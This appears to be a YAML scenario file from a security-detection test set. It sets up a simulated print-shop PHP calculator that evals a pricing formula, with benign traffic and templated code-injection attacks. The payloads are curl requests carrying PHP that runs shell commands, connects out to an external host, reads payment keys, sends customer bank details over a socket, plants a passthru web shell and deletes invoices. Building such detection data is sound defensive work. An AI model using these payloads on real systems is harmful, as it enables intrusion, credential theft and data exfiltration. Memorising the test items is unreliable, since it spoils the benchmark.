title: A print shop's calculator that hands a pricing formula to eval
weakness: code injection
cwe: 95
closed_by: A formula with anything but numbers, the job's variables and four functions is priced at zero.
split: test
values:
  code: "/var/www/@{pick('printshop', 'pressroom', 'inkworks')}"
  data: "/var/opt/@{pick('print', 'prepress', 'bindery')}"
  page: "@{pick('quote', 'estimate', 'price')}.php"
  field: "@{pick('formula', 'rule', 'expr')}"
  vault: "/etc/@{pick('payments', 'cardgate', 'till')}"
  merchant_key: "@{hex(24)}"
  customer: "@{person()}"
  jobs: "@{word()} @{word()} @{word()} @{word()}"
hosts:
  shop:
    copies:
      app/quote.php: "@{code}/@{page}"
      app/shop.php: "@{code}/shop.php"
    files:
      "@{code}/index.html": "<h1>@{organisation} print shop</h1>\n"
      "@{code}/sizes.json": '{"A4": [210, 297], "A5": [148, 210]}'
      "@{vault}/merchant.key": "merchant_secret=@{merchant_key}\n"
      "@{vault}/refunds.key": "refund_secret=@{merchant_key}\n"
      "@{data}/terms.ini": "vat=20\nmerchant_name=@{organisation}\ncatalogue_key=@{hex(16)}\n"
      "@{data}/customers.csv": "customer,iban\n@{customer},XX@{number(10000000, 99999999)}\n"
    setup: |
      cd @{data}
      mkdir -p jobs formulas invoices @{code}/proofs
      for job in @{jobs}; do echo "job=$job stock=silk-170 bleed=3mm" >jobs/$job.txt; done
      for n in $(seq 1000 1399); do echo "due 30 days" >invoices/$n.txt; done
      chown -R www-data . @{code}/proofs
    services:
      php: {server: php-fpm}
      http:
        server: nginx
        settings:
          root: "@{code}"
          config: |
            location ~ \.php$ {
              try_files $uri =404;
              fastcgi_pass 127.0.0.1:@{shop.php.port};
              fastcgi_pass_request_headers off;
              fastcgi_param SCRIPT_FILENAME $request_filename;
              fastcgi_param REQUEST_METHOD $request_method;
              fastcgi_param CONTENT_TYPE $content_type;
              fastcgi_param CONTENT_LENGTH $content_length;
            }
  mill:
    network: outside
    traced: false
    files: {/srv/files/prices.txt: "silk-170=0.0@{number(3, 9)}\nuncoated-90=0.02\n"}
    services:
      http: {server: partner}
  rented:
    network: outside
    traced: false
    services:
      http: {server: partner, ports: [4444, 1337, 9001]}
housekeeping: ["@{code}/@{page}", "@{code}/shop.php", "@{code}"]
attack_count: 84

ordinary:
  browse:
    run: curl -f @{shop.http.url}/@{pick('', 'sizes.json')}
  stale_basket:
    weight: 0.3
    run: curl @{shop.http.url}/@{pick('shop.php', 'samples/' ~ word() ~ '.pdf')}
  price_job:
    weight: 2
    # The last is a slip, and gets a 500.
    vary:
      sum: &honest >-
        @{pick('$copies * $pages * $paper', 'round($copies * 0.' ~ number(11, 95) ~ ', 2) + 15',
               'max(25, ceil($pages / 4) * $copies * $paper)', '$copies > 500 ? $copies * 0.3 : $copies * 0.45',
               'min(900, $copies * (1 + $paper))', 'round($copies * ($paper + 0.2), 2')}
    run: >-
      curl @{shop.http.url}/@{page} -d copies=@{number(1, 40) * 25} --data-urlencode @{field}=@{sum | quote}
  save_formula:
    look_alike: true
    vary: {sum: *honest}
    run: >-
      curl -f @{shop.http.url}/shop.php -d do=save -d name=@{word()} --data-urlencode @{field}=@{sum | quote}
  job_ticket:
    look_alike: true
    run: curl -f @{shop.http.url}/shop.php -d do=@{pick('ticket', 'proof')} -d job=@{pick(jobs.split())}
  press_status:
    look_alike: true
    weight: 0.5
    run: curl -f @{shop.http.url}/shop.php -d do=press
  paper_prices:
    look_alike: true
    weight: 0.7
    run: curl -f @{shop.http.url}/shop.php -d do=paper
  order_paper:
    look_alike: true
    weight: 0.7
    run: curl -f @{shop.http.url}/shop.php -d do=order -d job=@{pick(jobs.split())}
  read_terms:
    look_alike: true
    run: curl -f @{shop.http.url}/shop.php -d do=terms

attacks:
  seek_consoles:
    summary: Looks for PHP consoles and shells that the shop does not have.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "/@{pick('phpinfo.php', 'eval.php?code=phpinfo()', 'shell.php?cmd=id', 'phpmyadmin/setup.php')}"}
    run: curl '@{shop.http.url}@{path}'
    sign: "@{path}"
  run_blind:
    summary: Starts a program from the formula, and throws its output away.
    tactic: execution
    technique: T1059.004
    vary:
      program: "@{pick('whoami', 'groups', 'sleep 0.02')}"
      call: "@{pick('exec', 'shell_exec')}('@{program}')"
      # Dividing by zero fails the request after the program has run.
      code_text: "@{pick('0 * strlen(' ~ call ~ ')', 'strlen(' ~ call ~ ') / 0')}"
    run: &evaluate >-
      curl @{shop.http.url}/@{page} -d copies=@{number(1, 40) * 25} --data-urlencode @{field}=@{code_text | quote}
    sign: "@{code_text}"
    operation: {relation: PROCESS_EXEC, shows: ["bin/@{program.split()[0]}"]}
  call_home:
    summary: Opens a connection to a server outside, and sends nothing.
    tactic: command_and_control
    technique: T1571
    vary:
      code_text: >-
        0 * stream_socket_shutdown(@{pick("fsockopen('%s', %s)", "stream_socket_client('tcp://%s:%s')") | format(rented.address, rented.http.port)}, 2)
    run: *evaluate
    sign: "@{code_text}"
    operation: {relation: NET_CONNECT, shows: ["@{rented.address}:@{rented.http.port}"]}
  open_key:
    summary: Opens a payment key without reading it.
    tactic: initial_access
    technique: T1190
    vary:
      file: &key "@{vault}/@{pick('merchant', 'refunds')}.key"
      code_text: "@{pick('0 * ', '$paper * 0 * ')}!fopen('@{file}', 'r')"
    run: *evaluate
    sign: "@{code_text}"
    operation: &opened {relation: FILE_OPEN, shows: ["@{file}"]}
  show_key:
    summary: Has a payment key shown as the price.
    tactic: credential_access
    technique: T1552.001
    after: [open_key]
    vary:
      file: *key
      code_text: >-
        @{pick("file_get_contents('%s')", "implode(file('%s'))", "fgets(fopen('%s', 'r'))") | format(file)}
    run: *evaluate
    sign: "@{code_text}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: [HTTP/1.1 200, "@{merchant_key}"]}
  send_customers:
    summary: Sends the customers' bank details down a socket to a server outside.
    tactic: exfiltration
    technique: T1048.003
    after: [call_home]
    vary:
      file: "@{data}/customers.csv"
      code_text: >-
        0 * @{pick('fwrite', 'fputs')}(fsockopen('@{rented.address}', @{rented.http.port}), file_get_contents('@{file}'))
    run: *evaluate
    sign: "@{code_text}"
    operation: {relation: NET_CONNECT, shows: ["@{rented.address}:@{rented.http.port}"]}
    consequence: {relation: NET_SEND, shows: ["customer,iban"]}
  plant_page:
    summary: Writes a PHP page among the proofs.
    tactic: persistence
    technique: T1505.003
    after: [run_blind]
    vary:
      file: "@{code}/proofs/@{word()}-@{number(1, 99)}.php"
      code_text: "file_put_contents('@{file}', '<?php passthru(\"id\");')"
    run: *evaluate
    sign: "@{code_text}"
    operation: *opened
    consequence: {relation: FILE_WRITE, shows: ["@{file}"]}
  delete_invoice:
    summary: Deletes an invoice.
    tactic: impact
    technique: T1485
    vary:
      file: "@{data}/invoices/@{number(1000, 1399)}.txt"
      code_text: "@{pick('', '$copies * ')}unlink('@{file}')"
    run: *evaluate
    sign: "@{code_text}"
    operation: &deleted {relation: FILE_DELETE, shows: ["@{file}"]}
    consequence: *deleted
